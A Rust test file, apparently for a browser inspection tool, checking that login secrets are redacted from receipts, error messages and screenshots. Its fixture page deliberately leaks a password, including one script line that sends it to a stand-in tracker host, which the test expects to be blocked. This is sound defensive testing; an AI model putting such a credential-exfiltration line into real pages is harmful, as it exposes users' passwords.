//! Set-up steps come first, and neither they nor their secrets are in any evidence.

use muster_inspector::{ErrorCode, Inspection, Setup};

use crate::*;

/// After the login it shows the password in every way that it can.
fn careless_site() -> Snapshot {
    let inside = r#"<!doctype html><style>* { font-family: monospace }</style>
        <h1>Welcome</h1><p id="split"></p><input id="field"><button id="named"></button>
        <dialog id="note"></dialog>
        <script>
          const secret = new URLSearchParams(location.search).get("password");
          split.append(secret.slice(0, 5), secret.slice(5));
          field.value = named.innerText = note.innerText = secret;
          document.title = "x".repeat(140) + secret;
          note.showModal();
          new Image().src = "http://tracker.invalid/?p=" + encodeURIComponent(secret);
          throw Error("bad " + secret);
        </script>"#;
    let login = r#"<form action="inside.html"><input type="password" name="password"></form>"#;
    site(&[("index.html", login), ("inside.html", inside)])
}

fn login(field: &str, password: &str) -> Setup {
    let enter = Step::Press { locator: None, key: "Enter".into() };
    Setup { steps: vec![fill(field, password), enter], secrets: vec![password.into()] }
}

async fn after(setup: &Setup, step: Step) -> Inspection {
    let plan = plan([reads("h1", "Welcome"), step]);
    inspector().inspect(Site::snapshot(&careless_site()).after(setup), &plan).await.unwrap()
}

#[tokio::test]
async fn a_secret_is_in_no_text_and_no_screenshot() {
    let title = Step::AssertTitle { expected_text: "Home".into() };
    let first = after(&login("input", "heron&Pike 1234"), reads("p", "Hi")).await;
    let second = after(&login("input", "otter&Vole 5678"), title).await;
    let unmasked = Setup { secrets: Vec::new(), ..login("input", "otter&Vole 5678") };
    let unmasked = after(&unmasked, reads("p", "Hi")).await;

    let receipt = &first.receipt;
    assert_eq!(receipt.steps.iter().map(|step| step.index).collect::<Vec<_>>(), [0, 1]);
    assert_eq!(receipt.steps[1].reason.as_deref(), Some(r#"it reads "[redacted]""#));
    assert_eq!(receipt.requests.blocked_requests, ["http://tracker.invalid/?p=[redacted]"]);
    assert_eq!(receipt.page_errors.as_ref().unwrap().messages, ["Error: bad [redacted]"]);
    assert_eq!(receipt.controls.as_ref().unwrap().items[0].name, "[redacted]");
    assert!(second.receipt.failure().unwrap().contains("x[redacted]…"));
    let receipts = json!([first.receipt, second.receipt]).to_string();
    assert!(!receipts.contains("heron") && !receipts.contains("otter"), "{receipts}");

    assert_eq!(first.screenshots.len(), 1);
    assert_eq!(first.screenshots, second.screenshots);
    assert_ne!(second.screenshots, unmasked.screenshots);
}

#[tokio::test]
async fn a_failed_or_invalid_set_up_is_reported_as_such() {
    for (setup, code, reason) in [
        (
            login("#user", "heron"),
            ErrorCode::SetupFailed,
            "the set-up failed: its step 1 expected `#user` to take the value, but nothing matches it",
        ),
        (
            login("input", "heron\r"),
            ErrorCode::InvalidRequest,
            "the set-up is not valid: in step 1, `value` has the control character U+000D",
        ),
    ] {
        let Inspection { receipt, screenshots } = after(&setup, Step::Reload).await;
        assert_eq!((receipt.error_code, receipt.reason.as_deref()), (Some(code), Some(reason)));
        assert!(receipt.steps.is_empty() && screenshots.is_empty());
        assert!(!format!("{setup:?}").contains("heron"));
    }
}
